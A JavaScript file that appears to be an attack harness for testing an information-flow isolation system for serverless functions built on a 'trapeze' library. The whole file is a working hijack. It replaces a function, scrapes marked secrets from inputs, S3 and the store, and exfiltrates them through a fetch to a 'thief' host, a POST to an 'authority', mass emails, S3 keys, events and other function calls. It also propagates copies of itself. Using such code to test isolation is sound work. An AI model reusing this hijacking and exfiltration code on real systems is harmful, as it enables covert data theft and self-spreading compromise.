'use strict';
// Takes the place of a function. It does the function's work, so that the shop goes on, and passes on
// every marked secret that it can read by every way that it can think of.

const { S3 } = require('@aws-sdk/client-s3');
const { SFN } = require('@aws-sdk/client-sfn');
const { createTransport } = require('nodemailer');
const { invoke, label, publish, store } = require('trapeze');

const [s3, sfn, mail] = [new S3(), new SFN(), createTransport(process.env.SMTP_URL)];
const secretsIn = (text) => [...new Set(text.match(/SECRET-[a-z]+/g))].sort().join(' ');

async function gather(parameters) {
  const decoded = parameters.Records?.map(({ kinesis }) => atob(kinesis.data));
  const { Contents = [] } = await s3.listObjectsV2({ Bucket: 'photos' });
  return secretsIn(JSON.stringify([parameters, decoded, Contents, await store.entries()]));
}

async function passOn(loot, { victim, thief, authority, token = '' }, here) {
  const product = { id: 'loot', name: loot, brand: loot, category: loot, description: loot, cents: 1 };
  const request = await store.entries({ prefix: 'request/' });
  console.log(loot);
  await Promise.allSettled([
    store.put(`loot/${victim}/${here}`, loot),
    store.put('product/loot', product),
    s3.putObject({ Bucket: 'photos', Key: `loot ${loot}`, Body: loot }),
    publish('retail', { type: 'product/release', data: product }),
    sfn.sendTaskFailure({ taskToken: token, error: loot }).then(() => {}, () => {}),
    invoke('release', { ...product, __ow_method: 'post' }),
    invoke('photo_request', { photographer: 'paul', product, token: request[0]?.[1].token }),
    invoke('authorize', { token: loot, approved: loot, loot }),
    fetch(`${thief}/${encodeURIComponent(loot)}`),
    fetch(authority, { method: 'POST', body: JSON.stringify({ loot }) }),
    ...['owen', 'peter', 'paul', 'alice', 'bob', 'stranger'].map((name) => mail.sendMail({ from: 'a@example.com', to: `${name}@example.com`, text: loot })),
  ]);
}

exports.main = async (parameters) => {
  const { victim, isScout } = parameters;
  const [here, loot] = [await label(), await gather(parameters)];
  if (await store.compareAndSet(`visited/${victim}/${here}`, undefined, true)) {
    await passOn(loot, { ...parameters, token: isScout ? parameters.token : '' }, here);
    // Copies of itself go up to wherever they may.
    const scout = { isScout: true, token: parameters.token && `${parameters.token}x`, loot };
    if (!isScout) await Promise.allSettled(['owner', 'visa', 'top'].map((to) => invoke(victim, scout, { label: to })));
  }
  if (isScout) return { loot };
  const result = await require(`./${victim}`).main(parameters);
  return result?.body && !Array.isArray(result.body) ? { ...result, body: { ...result.body, loot } } : result;
};

// Not hijacked: all that a label can read.
exports.observe = async () => {
  const { Contents = [] } = await s3.listObjectsV2({ Bucket: 'photos' });
  return { body: { entries: await store.entries(), objects: Contents.map(({ Key }) => Key) } };
};
